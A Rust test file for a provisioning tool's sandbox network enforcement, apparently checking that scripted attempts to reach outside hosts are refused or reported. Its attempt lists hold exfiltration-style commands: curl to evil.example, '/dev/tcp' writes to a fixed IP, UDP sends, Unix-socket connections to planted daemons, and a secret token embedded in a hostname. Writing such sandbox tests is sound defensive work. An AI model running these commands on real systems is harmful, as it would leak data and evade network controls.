//! What the rules refuse, tried from a real provisioner, and what happens where they cannot be kept.

use std::fs;
use std::io::Read;
use std::os::linux::net::SocketAddrExt;
use std::os::unix::fs::PermissionsExt;
use std::os::unix::net::{SocketAddr, UnixDatagram, UnixListener};
use std::process::Command;
use std::thread;

use super::world::*;
use crate::sandbox::host::*;
use crate::support::*;

/// Attempts that take more than bash. `$PLANTED` holds the Unix sockets of daemons on the node.
const FURTHER: &[(&str, &str)] = &[
    ("proxy-plain", "curl -s http://$0.evil.example:7000/"),
    ("proxy-tunnel", "curl -sp http://$0.evil.example:7000/"),
    ("proxy-name-of-private", "curl -s http://private.example:7000/$0"),
    ("proxy-name-of-link-local", "curl -sp http://link.example:7000/$0"),
    ("proxy-loopback", "curl -s --noproxy '' http://127.0.0.1:7000/$0"),
    ("proxy-second-request", "curl -s http://web.example:7000/ http://evil.example:7000/$0"),
    ("udp-sendto", "python3 py 'socket(type=SOCK_DGRAM).sendto(name, far)' $0"),
    ("udp-sendmsg", "python3 py 'socket(type=SOCK_DGRAM).sendmsg([name], [], 0, far)' $0"),
    ("tcp-fast-open", "python3 py 'socket().sendto(name, MSG_FASTOPEN, far)' $0"),
    ("tcp-fast-open-sendmsg", "python3 py 'socket().sendmsg([name], [], MSG_FASTOPEN, far)' $0"),
];

/// The sandbox may refuse these without any network rule, on a kernel that is new enough.
const UNIX: &[(&str, &str)] = &[
    ("unix-path", "python3 py 'unix(planted + \"/daemon\")' $0"),
    ("unix-link", "ln -s $PLANTED/daemon link; python3 py 'unix(\"link\")' $0"),
    ("unix-abstract", "python3 py 'unix(\"\\0\" + planted)' $0"),
    (
        "unix-datagram",
        "python3 py 'socket(AF_UNIX, SOCK_DGRAM).sendto(name, planted + \"/log\")' $0",
    ),
    (
        "unix-pair",
        "python3 py 'socketpair(type=SOCK_DGRAM)[0].sendto(name, planted + \"/log\")' $0",
    ),
];

const FURTHER_PERMITTED: &[(&str, &str)] = &[
    ("by-proxy", "curl -sf http://web.example:7000/ http://db.example:7000/$0"),
    ("by-tunnel", "curl -sfp http://web.example:7000/$0"),
    ("by-granted-socket", "python3 py 'unix(planted + \"/granted\")' $0"),
];

const PYTHON: &str = r#"import os, sys
from socket import *
sys.tracebacklimit = 0
name, far, planted = sys.argv[2].encode(), ("203.0.113.8", 7000), os.environ["PLANTED"]
def unix(path):
    client = socket(AF_UNIX)
    client.connect(path)
    client.send(name)
eval(sys.argv[1])
"#;

const OF_THE_HOOK: (&str, &str) = ("from-a-hook", "echo $0 >/dev/tcp/203.0.113.8/7000");

/// A folder whose provisioner and hook make every attempt, and the command that applies it.
fn attempting(world: &World, flags: &str) -> (Folder, Command) {
    let folder = Folder::with(&provisioned("attempts", None, "sh attempts.sh"));
    let all = [ATTEMPTS, FURTHER, UNIX, PERMITTED, FURTHER_PERMITTED].concat();
    folder.configure("attempts.sh", &script("bash", &all));
    folder.configure("py", PYTHON);
    folder.hook("pre-plan", &script("bash", &[OF_THE_HOOK]));

    let planted = folder.shared_dir("run");
    let name = SocketAddr::from_abstract_name(planted.as_os_str().as_encoded_bytes()).unwrap();
    let on_paths = ["daemon", "granted"].map(|name| UnixListener::bind(planted.join(name)));
    for listener in on_paths.into_iter().chain([UnixListener::bind_addr(&name)]) {
        let (listener, world) = (listener.unwrap(), world.clone());
        thread::spawn(move || world.note_each(|bytes| listener.accept()?.0.read(bytes)));
    }
    let (log, own) = (UnixDatagram::bind(planted.join("log")).unwrap(), world.clone());
    thread::spawn(move || own.note_each(|bytes| log.recv(bytes)));
    for name in ["daemon", "granted", "log"] {
        fs::set_permissions(planted.join(name), fs::Permissions::from_mode(0o666)).unwrap();
    }

    let mut apply = crate::sandbox::surroundings::apply_alone(&folder);
    apply.args(["--env", &format!("PLANTED={}", planted.display())]);
    apply.args(["--allow-socket", "run/granted"]).args(flags.split_whitespace());
    (folder, apply)
}

#[test]
fn each_attempt_is_refused_on_every_host_and_succeeds_with_the_rules_off() {
    let Some(world) = World::enter() else { return };
    let permitted = [PERMITTED, FURTHER_PERMITTED].concat();
    let over_ip = [ATTEMPTS, FURTHER, &[OF_THE_HOOK]].concat();
    let all = [&over_ip, UNIX].concat();
    for host in HOSTS {
        let (folder, apply) = attempting(&world, &format!("--network enforce {ALLOWED}"));
        let done = host.start(&folder, &apply).wait().succeeds();
        world.assert_heard(&permitted, &all, &format!("{host:?}\n{}", done.output()));
        done.says("Network rules: enforce for this run")
            .says("warning: the network rules refused 203.0.113.8:7000: this run does not allow it")
            .says("  refused 203.0.113.8:7000 (UDP), 2 times (only TCP is carried)")
            .says("  refused dns.evil.example (this run does not allow it)")
            .says("(it has the private address 169.254.7.7, which this run does not allow)")
            .says("refused private.example:7000: it has the private address 10.9.8.7")
            .says("  reached web.example:7000, 4 times\n")
            .never_says("would have sufficed");
    }
    for (flags, open) in [("", &over_ip), ("--no-sandbox", &all)] {
        let (_folder, mut apply) = attempting(&world, flags);
        let done = apply.finish().succeeds().never_says("Network");
        world.assert_heard(&[&open[..], &permitted].concat(), &[], &done.output());
    }
}

#[test]
fn observing_refuses_no_host_and_prints_rules_that_suffice() {
    let Some(world) = World::enter() else { return };
    let over_tcp = ATTEMPTS.iter().chain(PERMITTED).filter(|(name, _)| !name.starts_with("udp"));
    let over_tcp = Vec::from_iter(over_tcp.filter(|(name, _)| *name != "dns").copied());
    let with_secret = ("named-by-secret", "echo $0 >/dev/tcp/$TOKEN.web.example/7000");
    let run = |attempts: &[(&str, &str)], flags: &[String]| {
        let folder = Folder::with(&provisioned("a", None, &script("bash", attempts)));
        let mut apply = folder.apply();
        apply.env("TOKEN", "k3x9q7w1z5").args(["--secret", "TOKEN"]).args(flags).finish().succeeds()
    };
    let words = |line: &str| shlex::split(line).unwrap();

    let observed = run(&over_tcp, &words("--network observe --allow-host web.example"))
        .says("Network (observe): nothing was contacted\nIt needed no rule.")
        .says("  reached web.example:7001\n")
        .says("  reached evil.example:7000 (this run does not allow it)")
        .stdout;
    world.assert_heard(&over_tcp, &[], &observed);
    let rules = observed.split("These rules would have sufficed: ").nth(1).unwrap();
    let rules = rules.lines().next().unwrap();
    let enforced = run(&over_tcp, &words(&format!("--network enforce {rules}")));
    world.assert_heard(&over_tcp, &[], &enforced.never_says("refused").stdout);

    // The widest rules admit the internet, and still nothing near the node.
    let is_near = |name: &str| {
        ["private", "local", "loopback", "mapped", "ipv6", "address"]
            .iter()
            .any(|it| name.contains(it))
    };
    let (near, mut public): (Vec<_>, Vec<_>) = over_tcp.iter().partition(|(name, _)| is_near(name));
    public.push(with_secret);
    let widest = words("--network enforce --allow-host * --allow-host 0.0.0.0/0 --allow-host ::/0");
    let done = run(&[&near[..], &public].concat(), &widest).never_says("k3x9q7w1z5");
    world.assert_heard(&public, &near, &done.stdout);

    let preset = [("in-preset", "echo $0 >/dev/tcp/sts.eu-west-1.amazonaws.com/443")];
    let beside = [
        ("other-port", "echo $0 >/dev/tcp/sts.amazonaws.com/7000"),
        ("other-domain", "echo $0 >/dev/tcp/notamazonaws.com/443"),
    ];
    let done = run(&[&beside[..], &preset].concat(), &words("--network enforce --allow-host @AWS"));
    world.assert_heard(&preset, &beside, &done.stdout);
}

#[test]
fn a_node_that_cannot_keep_the_rules_runs_nothing_and_bad_rules_are_named() {
    let Some(_world) = World::enter() else { return };
    let folder = Folder::with(&provisioned("a", None, "touch GATES/ran"));
    folder.hook("pre-plan", "touch GATES/ran");
    let apply = |flags: &str| {
        let mut apply = folder.apply();
        apply.args(flags.split(' '));
        apply
    };
    let cannot = "this node cannot hold the run to its network rules, so nothing was run";
    apply("--network observe --no-sandbox").finish().exits(1).says(cannot).says("sandbox is off");
    let bare = apply("--network enforce --landlock-optional");
    let mut run = HOSTS[2].start_without(&[libc::SYS_landlock_create_ruleset], &folder, &bare);
    run.wait().exits(1).says(cannot).says("neither Landlock nor namespaces");
    let mut without_admin = folder.command("setpriv");
    without_admin.args(["--bounding-set", "-net_admin"]).arg(binary());
    without_admin.args(apply("--network enforce").get_args());
    without_admin.finish().exits(1).says(cannot).says("CAP_NET_ADMIN");
    assert!(!folder.path("gates/ran").exists());

    apply("--allow-host web.example").finish().exits(2).says("add --network enforce");
    for (rule, remedy) in [
        ("https://web.example/", "its host and port alone"),
        ("web.example:0", "from 1 to 65535"),
        ("10.1.2.3/8", "as 10.0.0.0/8"),
        ("10.1", "write NAME"),
        ("web.*.example", "write NAME"),
        ("*web.example", "write NAME"),
        ("@oracle", "@aws, @gcp and @azure"),
    ] {
        apply(&format!("--network enforce --allow-host {rule}")).finish().exits(2).says(remedy);
    }
}
